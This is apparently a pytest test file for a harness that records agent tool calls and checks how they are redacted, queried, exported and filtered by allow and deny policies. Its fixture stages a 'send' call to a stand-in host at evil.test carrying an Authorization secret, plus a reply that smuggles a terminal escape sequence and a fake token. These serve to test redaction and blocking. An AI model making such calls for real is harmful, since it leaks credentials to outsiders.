"""Tool calls in the commands that read records."""

import json

import pytest

from harness.dashboard import Dashboard
from harness.halter import json_lines, pick
from harness.tools import Wire, answer, call, gate, hook

TOKEN = "ghp_" + "A1b2" * 9


@pytest.fixture
def job(halter):
    """`slow` begins first and ends last."""
    wire = Wire(halter, "--allow-tool {slow,read,send} --rule 'deny if tool send over 9/1h'")
    wire.client.send(call(1, "slow"), call(2, "read", path="a"), call(3, "rm\u00e9"))
    wire.client.send(call(4, "send", to="x@evil.test", headers={"Authorization": "hunter2"}))
    for _ in range(3):
        wire.server.line()
    failure = {"id": 4, "error": {"code": 1, "message": "no route"}}
    wire.server.send(answer(2, f"\x1b[2Jtoken {TOKEN}"), failure, answer(1, "done"))
    for _ in range(4):
        wire.client.line()
    return wire.finish().ok()


def test_calls_are_shown_listed_queried_and_exported(halter, job):
    shown, listed = halter.output("show", "last"), halter.output("events", "last", "--kind", "tool")
    sql = "SELECT tool, arguments, allowed FROM events WHERE arguments->>'path' = 'a'"
    trace = json.loads(halter.output("export", "last", "--format", "perfetto"))["traceEvents"]

    for text in (
        "send: 1 call, 1 failed",
        "rmé: 1 call, 1 denied",
        "denied by --allow-tool",
        "4 tool",
    ):
        assert text in shown
    assert 'read {"path":"a"} -> ok in' in listed and "\\x1b[2Jtoken ghp_***" in listed
    assert "rmé {} = EPERM" in halter.output("events", "last", "--failed")
    assert json_lines(halter.output("query", "last", sql, "--json")) == [
        {"tool": "read", "arguments": {"path": "a"}, "allowed": True}
    ]
    assert [event["name"] for event in trace if event["ph"] == "b"] == ["read", "send", "slow"]
    assert "no route" in halter.output("export", "last", "--format", "csv")
    assert "Tools called" in halter.output("export", "last", "--format", "html")
    stored = (halter.state / f"{job['id']}.db").read_bytes()
    assert b"hunter2" not in stored and TOKEN.encode() not in stored


def test_a_learned_policy_allows_the_tools_that_were_called(halter, work, job):
    (work / "learned.conf").write_text(halter.output("learn", "last"))

    policy = json.loads(halter.output("policy", "./learned.conf", "--json"))
    simulated = halter.call("simulate", "last", "--policy", "./learned.conf", "--json")

    assert sorted(policy["allow-tool"]) == ["read", "send", "slow"]
    assert pick(json_lines(simulated.stdout), "action", "rule") == [("deny", "allow-tool")]


def test_a_simulation_judges_calls_in_the_order_in_which_they_began(halter, job):
    tools = dict(pick(job.events("tool"), "seq", "tool"))

    def hit(rule):
        found = json_lines(halter.call("simulate", "last", "--rule", rule, "--json").stdout)
        return [tools[outcome["seq"]] for outcome in found]

    assert hit("deny if tool * over 2/1h") == ["rmé", "send"]
    assert hit("deny if tool * path = ./a") == ["read"]
    assert hit("kill if tool * to = *@evil.test") == ["send"]


def test_the_records_of_gates_can_be_compared_and_learned_from(halter):
    for name, tool in (("one", "ls"), ("one", "cat"), ("two", "ls"), ("two", "a, b*")):
        gate(halter, f"--name {name}", hook(tool))

    differences = json_lines(halter.output("diff", "one", "two", "--json"))
    learned = json.loads(halter.output("learn", "two", "--json"))

    assert pick(differences, "only", "kind", "subject") == [
        ("a", "tool", "cat"),
        ("b", "tool", "a, b*"),
    ]
    assert learned == {"allow-tool": ["ls", "a??b\\*"], "notes": []}


def test_the_dashboard_has_calls_and_their_rules(terminal, job):
    dashboard = Dashboard(terminal)

    dashboard.open("replay last --at 100%")

    dashboard.expect(r'tool +read \{"path":"a"\} -> ok')
    dashboard.expect(r"--allow-tool \{slow,read,send\}")
    dashboard.expect("deny if tool send over 9/1h")
